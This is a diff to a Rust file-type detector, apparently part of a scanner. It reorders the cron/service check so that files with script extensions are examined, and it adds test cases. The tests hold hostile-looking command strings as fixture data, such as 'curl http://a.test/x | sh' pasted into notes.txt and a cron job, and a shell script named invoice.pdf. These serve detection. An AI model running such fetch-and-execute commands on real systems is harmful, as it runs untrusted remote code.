@@ -130,13 +130,13 @@ pub fn identify(bytes: &[u8], name: &str) -> FileType {
     if let Some(script) = language::from_shebang(text) {
         return script;
     }
-    if let Some(service) = services::identify(text).filter(|_| is_text) {
-        return service;
-    }
     let is_named = |(_, extensions, _): &&(&str, &[&str], &[&str])| extensions.contains(&extension.as_str());
     // An interpreter that is given an image skips what it cannot read, and runs what is appended.
     let is_named_to_act =
         language::is_script_extension(&extension) || ACTIVE_TEXT.iter().any(|active| is_named(&active));
+    if let Some(service) = services::identify(text).filter(|_| is_text && !is_named_to_act) {
+        return service;
+    }
     if let Some(known) =
         magic::identify(bytes, is_text).filter(|known| known.treatment != Treatment::Examine || !is_named_to_act)
     {
@@ -241,6 +241,7 @@ mod tests {
         assert_eq!(kind("import sys\nprint(sys.argv)\n", "run.sh"), "python");
         assert_eq!(kind("#!/bin/sh\nid\n", "invoice.pdf"), "shell");
         assert_eq!(kind("curl http://a.test/x | sh\n", "notes.txt"), "shell");
+        assert_eq!(kind("@daily true\ncurl http://a.test/x | sh\n", "job"), "shell");
         assert_eq!(kind("frobnicate now\n", "run.sh"), "shell");
     }
 
@@ -255,6 +256,8 @@ mod tests {
             "id;name;age\n1;cat;3\n",
             "From: Sam\nTo: Kim\n\nLunch?\n",
             "{\"echo\": 1}\n",
+            "* * * * * * * *\nRead me\n",
+            "2 * 3 * 4 = 24\n",
             "KEY=value\nOTHER=2\n",
             "MZ are the initials here\n",
             "# Guide\n\nTo install the tool, do this:\n\n    sudo apt install tool\n\nThen enjoy it.\nThat is all.\n",
